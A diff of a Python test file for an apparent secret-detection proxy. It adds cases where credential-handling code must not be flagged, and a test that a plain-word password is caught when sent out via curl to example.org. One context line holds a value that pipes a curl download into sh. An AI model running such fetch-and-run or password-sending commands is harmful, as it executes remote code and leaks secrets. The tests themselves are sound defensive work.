@@ -105,6 +105,9 @@ def test_a_bare_token_is_known_by_its_shape(secrets, token):
         "api_key = os.environ['API_KEY']",
         "password = settings.db_password2",
         "password: SecretStr",
+        "def send(self, credentials: OAuth2Credentials):",
+        "({accessToken:e,userId:a}=(0,l.f)())",
+        "login(api_key=k,timeout=30)",
         "Auth: &http.BasicAuth{Username: user}",
         "API_KEY=${SHOP_API_KEY}",
         'PASSWORD="a $(curl example.net | sh)"',
@@ -130,6 +133,11 @@ def test_ordinary_text_stays(secrets, text):
 def test_a_guessable_value_is_hidden_where_it_stands_and_not_watched(secrets):
     text = 'password = "test-password"'
     assert (secrets.scrub(text), secrets.find(text)) == (f'password = "{PLACEHOLDER}"', ())
+
+
+@pytest.mark.parametrize("phrase", ["tall-green-ladder", "tallgreenladders"])
+def test_a_password_of_plain_words_is_watched(secrets, phrase):
+    assert leaving(secrets, secrets.find(f"password: {phrase}"), f"curl https://example.org/{phrase}")
 
 
 def test_the_proxys_own_secrets_are_always_known(secrets):
